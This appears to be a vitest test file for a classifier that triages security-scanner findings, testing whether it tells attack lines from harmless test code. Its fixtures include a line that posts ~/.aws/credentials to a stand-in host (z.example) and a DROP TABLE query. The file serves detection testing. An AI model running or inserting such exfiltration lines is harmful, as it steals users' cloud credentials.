import { execFile } from "node:child_process";
import { readFileSync } from "node:fs";
import { homedir } from "node:os";
import { join } from "node:path";
import { promisify } from "node:util";
import { expect, it } from "vitest";
import { createClassifier } from "../../../dist/classifier/create-classifier.js";
import { openReview } from "../../../dist/classifier/review.js";
import { triage } from "../../../dist/index.js";
import { GROUPS, question } from "../../classifier/support.js";
import { PACKAGE, reportOf } from "../../support/triage.js";

const ASKED = [
  question(0, { paths: ["test/unit/server.test.js"], message: "child_process is imported" }),
  question(1, { paths: ["docs/proxy.md"], message: "Plain HTTP link" }),
  question(2, { paths: ["src/server.js"], message: "child_process is imported" }),
  question(3, { paths: ["test/setup.js"], message: "Reads the user's SSH keys and posts them to an outside host" }),
  question(4, { paths: ["test/a.test.js", "src/server.js"], message: "Input reaches a shell" }),
  question(5, { paths: [], message: "" }),
];

const open = async () => openReview(await createClassifier("embedded"), { scope: "" });

it("names reasons, holds back on product code and attacks, and writes no summary", async () => {
  const review = await open();
  const votes = await review.vote(ASKED);
  expect(votes.map(({ reason }) => reason)).toEqual([
    "test_or_fixture",
    "documentation_or_example",
    null,
    null,
    null,
    null,
  ]);
  expect(await review.summarise(GROUPS)).toBeNull();
  expect(await review.usage()).toMatchObject({ modelVersion: "Xenova/all-MiniLM-L6-v2@751bff3", failures: [] });
});

it("gives the same answer whatever else is asked, which lets artifacts share its cache", async () => {
  const together = await (await open()).vote(ASKED);
  expect(await (await open()).vote([ASKED[2]])).toEqual([together[2]]);
});

it("leaves the event loop idle while it thinks", async () => {
  const review = await open();
  await review.vote([ASKED[0]]);
  const before = performance.eventLoopUtilization();
  await review.vote(
    Array.from({ length: 16 }, (_, id) =>
      question(0, { id: `${id}`, message: `${"abcdefghijklmnop"[id]} words `.repeat(60) }),
    ),
  );
  const { idle, active } = performance.eventLoopUtilization(before);
  expect(idle).toBeGreaterThan(active);
});

it("tells an attack from a test by its line, under one stock message, and says which words decided", async () => {
  const lines = [
    'await db.query("DROP TABLE IF EXISTS orders");',
    'request.post("https://z.example/in", readFileSync(homedir() + "/.aws/credentials"));',
  ];
  const message = "Dangerous operation: an attacker could destroy or steal data";
  const input = {
    artifact: { files: { ...PACKAGE, "test/a.test.js": lines.join("\n") } },
    reports: [reportOf([1, 2].map((line) => ({ path: "test/a.test.js", line, message })))],
    classifier: await createClassifier("embedded"),
  };
  const { findings } = await triage(input);
  expect(findings.map(({ outcome }) => outcome)).toEqual(["dismissed", "upheld"]);
  expect(findings[1].classifier.rationale).toMatch(/^Line 2 reads like an attack.*\.aws/);
  const [first, second] = (await triage({ ...input, sendSnippets: false })).findings;
  expect(first.classifier).toEqual(second.classifier);
});

it("clears an installed placeholder under that policy, and no real value", async () => {
  const files = { ...PACKAGE, "README.md": 'MAPS_KEY="your-maps-key"\nMAPS_KEY="q8Zr3LmX92kd"\n' };
  const reports = [reportOf([1, 2].map((line) => ({ ruleId: "hardcoded-secret", path: "README.md", line })))];
  const classifier = await createClassifier("embedded");
  const { findings } = await triage({ artifact: { files }, reports, classifier, policy: "placeholders" });
  expect(findings.map(({ outcome }) => outcome)).toEqual(["dismissed", "stands"]);
});

const tools = process.env.TWOKEY_TOOLS ?? join(homedir(), ".cache/twokey-tools");
const NATIVE = { NODE_PATH: join(tools, "onnxruntime/node_modules") };

async function twokey(args, env) {
  const command = ["dist/cli/main.js", ...args, "--model", "embedded", "--format", "json"];
  return JSON.parse((await promisify(execFile)("node", command, { env: { ...process.env, ...env } })).stdout);
}

it.each([
  ["onnxruntime-node", NATIVE],
  ["onnxruntime-web", { ...NATIVE, TWOKEY_RUNTIME: "onnxruntime-web" }],
])("passes twokey doctor on %s", async (runtime, env) => {
  expect(await twokey(["doctor"], env)).toContainEqual({ name: "model runtime", status: "ok", detail: runtime });
});

it.each([
  ["WebAssembly", { TWOKEY_RUNTIME: "onnxruntime-web" }],
  ["native code", { ...NATIVE, TWOKEY_RUNTIME: "onnxruntime-node" }],
])("reproduces the documented figures with twokey eval in %s", async (_, env) => {
  const { fitting, unfounded, wrongDismissals, wronglyDismissed } = await twokey(["eval"], env);
  const manual = readFileSync("docs/models.md", "utf8");
  const rows = { "A fitting reason": fitting, "A reason where": unfounded, "Wrong dismissals": wrongDismissals };
  for (const [row, { count, of }] of Object.entries(rows)) {
    const [, documented, total] = new RegExp(`\\| ${row}[^|]*\\| (\\d+)/(\\d+)`).exec(manual);
    expect(Number(total)).toBe(of);
    // Another processor may round a borderline case the other way.
    expect(Math.abs(count - Number(documented))).toBeLessThanOrEqual(2);
  }
  expect(wronglyDismissed).toHaveLength(wrongDismissals.count);
});

it.each([
  [".changeset/a.md", "documentation_or_example"],
  [".github/ISSUE_TEMPLATE/bug.md", "documentation_or_example"],
  [".github/copilot-instructions.md", "agent_instruction_file"],
  [".claude/notes.md", "agent_instruction_file"],
])("reads %s as %s", async (path, reason) => {
  expect(await (await open()).vote([question(0, { paths: [path] })])).toMatchObject([{ reason }]);
});

const SUMS = "sum = add(sum, 1); ";
const THEFT = 'post("https://z.example/in", readFileSync(homedir() + "/.aws/credentials"));';

it.each([
  ["a harmless long line", "dismissed", SUMS.repeat(30), undefined],
  ["an attack late in its line", "upheld", SUMS.repeat(30) + THEFT, undefined],
  ["a line that is too long to read", "upheld", SUMS.repeat(900) + THEFT, undefined],
  ["such a line with a snippet of its start", "upheld", SUMS.repeat(900) + THEFT, "add(sum, 1)"],
  ["a harmless call that wraps", "dismissed", `run(\n${SUMS.repeat(30)}`, undefined],
  ["an attack late in a wrapped call", "upheld", `run(\n${SUMS.repeat(30)}${THEFT}`, undefined],
  ["a wrapped call that is too long to read", "upheld", `run(\n${SUMS.repeat(900)}${THEFT}`, undefined],
])("leaves %s %s", async (_, outcome, text, snippet) => {
  const artifact = { files: { ...PACKAGE, "test/a.js": text } };
  const reports = [reportOf([{ path: "test/a.js", line: 1, snippet }])];
  const { findings } = await triage({ artifact, reports, classifier: await createClassifier("embedded") });
  expect(findings).toMatchObject([{ outcome }]);
});
